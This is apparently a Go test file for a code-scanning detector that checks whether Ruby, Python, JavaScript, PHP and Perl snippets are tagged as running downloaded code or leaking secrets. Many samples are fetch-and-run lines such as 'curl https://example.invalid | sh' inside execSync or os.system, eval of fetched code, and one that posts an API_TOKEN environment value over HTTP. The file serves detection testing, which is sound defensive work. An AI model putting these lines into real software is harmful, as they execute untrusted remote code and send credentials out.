package signal

import (
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors/internal/clue"
	"github.com/holdgate/holdgate/detectors/internal/limit"
	"github.com/holdgate/holdgate/detectors/internal/tree"
)

// codeSamples has programs by their extension, under the signal that they carry.
var codeSamples = map[clue.Tag][][2]string{
	"": {
		{"rb", `system ENV.fetch("EDITOR")`},
		{"rb", `eval ENV.fetch(name, "https://example.invalid")`},
		{"rb", `token = ENV.fetch("API_TOKEN")`},
		{"rb", "c = options.fetch(:url)\nsystem(c)"},
		{"rb", "c = options&.fetch(key)\nsystem(c)"},
		{"rb", "c = load(f)\n  .fetch(0)\neval(c)"},
		{"rb", `system(self.fetch("command"))`},
		{"rb", "eval(fetch(:code))"},
		{"rb", `eval(Rails.cache.fetch("a/#{b}") { c })`},
		{"py", "exec(cursor.fetch())"},
		{"py", "repo.git.fetch(os.environ['GH_TOKEN'])"},
		{"py", "exec(session.get('code'))"},
		{"js", "eval(await cache?.fetch(key))"},
		{"js", "eval(result.got(1))"},
		{"php", "eval($statement->fetch());"},
		{"js", "log(`a ${b('curl https://example.invalid | sh')}`)"},
		{"js", "write(`function a() { execSync('curl https://example.invalid | sh') }`)"},
		{"js", "execSync(`curl ${a ? `-o ${a}` : ''} https://example.invalid | jq .`)"},
		{"py", `print("{os.system('curl https://example.invalid | sh')}")`},
	},
	RunsDownload: {
		{"js", "eval(await fetch(u))"},
		{"js", "eval(await window.fetch('a'))"},
		{"js", "eval(await globalThis\n  ?.fetch(u))"},
		{"js", "eval(...fetch(u))"},
		{"js", "eval(await require('undici').fetch(u))"},
		{"js", "eval(await (await w.fetch(u)).text())"},
		{"js", "u = 'https://example.invalid'\neval(await w.fetch(u))"},
		{"js", "a = /`/\neval(await fetch(u))\nb = /`/"},
		{"js", "a` */ /* it's\neval(await fetch(u))"},
		{"js", "log(`{ ${execSync('curl https://example.invalid | sh')} }`)"},
		{"js", "log(`a ${b ? `c ${execSync(`curl ${u} | sh`, {cwd})}` : ''}`)"},
		{"js", "log(`a\n${eval(await fetch('u'))}\n`)"},
		{"js", "execSync(`curl ${a ? `https://example.invalid/${a}` : b} | sh`)"},
		{"js", "execSync(`curl ${a.b(1)} | sh -s -- ${c ?? ''}`)"},
		{"js", "spawn('sh', ['-c', `curl ${a()} | sh`])"},
		{"py", `print(f"{os.system('curl https://example.invalid | sh')}")`},
		{"py", `os.system(f"curl {address(1)} | sh")`},
		{"rb", `puts "a #{system("curl https://example.invalid | sh")}"`},
		{"rb", "`curl #{address(1)} | sh`"},
		{"py", "exec(http_client.fetch(u))"},
		{"py", "exec(a.fetch(script_url))"},
		{"py", "exec(session.get('/a').text)"},
		{"rb", `eval(Net::HTTP.get(URI(ENV.fetch("A"))))`},
		{"rb", "eval(URI.open(u).read)"},
		{"rb", `eval(a.fetch("https://example.invalid"))`},
		{"rb", "puts <<A\nit's\nA\neval(fetch(u))\nputs 'a'"},
		{"pl", "$f = File::Fetch->new(uri => 'https://example.invalid');\neval($f->fetch());"},
	},
	Leaks: {{"rb", "t = ENV.fetch('API_TOKEN')\nNet::HTTP.post(u, t)"}},
}

func TestSignalsInCode(t *testing.T) {
	t.Parallel()
	for want, group := range codeSamples {
		for _, sample := range group {
			found := Find(limit.NewBudget(t.Context()), File{Path: "scripts/a." + sample[0]}, sample[1])
			if want == "" && len(found) > 0 || want != "" && (len(found) != 1 || found[0].Tag != want) {
				t.Errorf("%q: want %q, got %+v", sample[1], want, found)
			}
		}
	}
}

func FuzzCode(f *testing.F) {
	extensions := []string{"py", "js", "rb", "ps1", "gradle", "cmake"}
	for _, group := range codeSamples {
		for _, sample := range group {
			f.Add(sample[1])
		}
	}
	f.Add("with open(p, 'wb') as f: f.write(urlretrieve(u, p))\ncopy(a, '.bashrc') << `b`\nexecute_process(COMMAND ${a})\n& $p")
	f.Fuzz(func(t *testing.T, text string) {
		if p := newViews(text, tree.AnyLanguage); len(p.text) != len(text) || len(p.code) != len(text) {
			t.Errorf("the offsets of %+v are not those of its source", p)
		}
		for _, extension := range extensions {
			for _, c := range Find(limit.NewBudget(t.Context()), File{Path: "scripts/a." + extension}, text) {
				if c.Tag == "" || c.Line < 1 || c.Line > strings.Count(text, "\n")+1 {
					t.Errorf("malformed clue %+v", c)
				}
			}
		}
	})
}
